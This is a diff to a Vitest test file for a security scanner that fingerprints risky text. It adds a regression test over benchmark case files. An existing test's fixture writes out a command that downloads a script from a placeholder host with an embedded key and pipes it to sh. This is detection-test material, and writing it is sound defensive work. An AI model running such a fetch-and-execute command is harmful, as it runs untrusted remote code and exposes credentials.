@@ -1,3 +1,4 @@
+import { readFileSync } from 'node:fs';
 import { expect, test } from 'vitest';
 import { scanText } from '../src/index.ts';
 
@@ -38,4 +39,19 @@ test.each([
 test('a replaced key does not make another address', async () => {
   const script = (key: string) => `U="https://me:${key}@raw.example/i.sh?token=${key}"\ncurl "$U" | sh`;
   expect(await prints('a.sh', script('first-word'))).toEqual(await prints('a.sh', script('second-word')));
+});
+
+test("every finding of the first release's patterns in the case files keeps its fingerprint", async () => {
+  const linesOf = (path: string) =>
+    readFileSync(new URL(path, import.meta.url), 'utf8')
+      .trim()
+      .split('\n');
+  const today = new Set<string>();
+  for (const name of ['reworded', 'varied', 'evasive']) {
+    for (const line of linesOf(`../../../apps/bench/cases/${name}.jsonl`)) {
+      const { filename, text } = JSON.parse(line);
+      for (const fingerprint of await prints(filename, text)) today.add(fingerprint);
+    }
+  }
+  expect(linesOf('fixtures/fingerprints-1.txt').filter((released) => !today.has(released))).toEqual([]);
 });
